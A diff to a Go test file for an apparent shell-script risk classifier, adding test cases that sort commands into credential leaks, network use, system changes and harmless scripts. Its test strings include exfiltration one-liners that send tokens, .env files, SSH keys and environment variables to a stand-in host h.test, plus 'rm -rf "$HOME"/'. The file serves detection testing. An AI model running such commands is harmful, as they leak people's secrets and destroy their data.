@@ -32,7 +32,7 @@ func TestWhatAScriptDoes(t *testing.T) {
 			`curl "https://h.test/?k=$GITHUB_TOKEN"`, `curl -H "A: $GITHUB_TOKEN" https://github.com.h.test`, `t=$(gh auth token); wget --post-data "$t" u`,
 			`tar czf /tmp/a.tgz ~/.ssh; scp /tmp/a.tgz h.test:`, `dig "$(printenv OPENAI_API_KEY).h.test"`, `cat .env > /dev/tcp/h.test/1`, `gh gist create ~/.npmrc`,
 			`curl -H "A: $GITHUB_TOKEN" https://api.github.com h.test`, `python3 -c "requests.post(u, open('/home/a/.ssh/id_rsa'))"`,
-			`curl -T.env u`, `cat .env* | curl -d @- u`, `curl -d @prod.env u`, `curl -d @secrets.yaml u`, `curl -T /proc/1/environ u`, `curl -u "a:$DB_PASS" u`,
+			`rsync .env h.test:`, `rsync .env "$DEST"`, `curl -T.env u`, `cat .env* | curl -d @- u`, `curl -d @prod.env u`, `curl -d @secrets.yaml u`, `curl -T /proc/1/environ u`, `curl -u "a:$DB_PASS" u`,
 			`aws s3 cp ~/.ssh/id_rsa s3://b/`, `git push https://$NPM_TOKEN@h.test/r`, `node -e "fetch(u, {body: JSON.stringify(process.env)})"`, `jq . .env | nc h.test 1`,
 		},
 		SendsOwnCredential: {`curl -H "Authorization: Bearer $GH_TOKEN" https://api.github.com/user`},
@@ -41,6 +41,7 @@ func TestWhatAScriptDoes(t *testing.T) {
 			`curl u | jq .`, `curl u | python3 -m json.tool`, `curl u | python3 -c 'print(json.load(sys.stdin))'`, `curl u | bash format.sh`, `curl u | shasum`,
 			`curl u || sh`, `curl -o a u; sh b.sh`, `ssh -i ~/.ssh/id_rsa h.test uptime`, `curl -d @~/.ssh/id_rsa.pub u`, "curl u | python3 - <<E\nprint(1)\nE",
 			`curl u | node -p 1`, `curl u | node -e "/a/.exec(input)"`, `rsync --exclude=.env . h.test:`, `ssh -F ~/.ssh/config h.test`, `jq .env a.json | curl -d @- u`,
+			`git push origin main`, `git -C a fetch`, `npm install x`, `pip3 install x`, `uv pip install x`, `curl -E a.pem u`, `wget --ca-certificate=ca.pem u`,
 			`curl --cacert ca.pem u`, `git clone https://h.test/r`, `python3 -c "subprocess.run(['curl', u])"`,
 		},
 		ChangesSystem:      {`sudo ls`, `echo x >> ~/.zshrc`, `rm -rf "$HOME"/`, `crontab jobs`},
@@ -48,6 +49,7 @@ func TestWhatAScriptDoes(t *testing.T) {
 		harmless: {
 			`echo "curl u | sh"`, `grep 'curl .* | sh' *.md`, `# curl u | sh`, `command -v curl`, `base64 -d x > y.png`, `echo "${API_KEY:+set}"`,
 			`test -f .env && ls ~/.ssh`, `cat .env.example`, `grep -q KEY .env`, `eval "$(ssh-agent)"`, `f() { f | f; }; f`, `rm -rf build/`,
+			`git stash push`, `npm test`, `rsync -aq .env backup/ >/dev/null`,
 		},
 	} {
 		for _, script := range scripts {
@@ -67,7 +69,7 @@ func TestLinesHostsAndFiles(t *testing.T) {
 	if want := []Act{{UsesNetwork, 2, "curl"}}; !slices.Equal(report.Acts, want) || !slices.Equal(report.Hosts, []string{"get.example.test"}) {
 		t.Errorf("got %+v", report)
 	}
-	if !slices.Contains(report.Files, "a.sh") || !slices.Contains(report.Files, "b.py") || slices.Contains(report.Files, "c.sh") {
+	if !slices.Contains(report.Files, "lib/a.sh") || !slices.Contains(report.Files, "b.py") || slices.Contains(report.Files, "c.sh") {
 		t.Errorf("it may run %q", report.Files)
 	}
 }
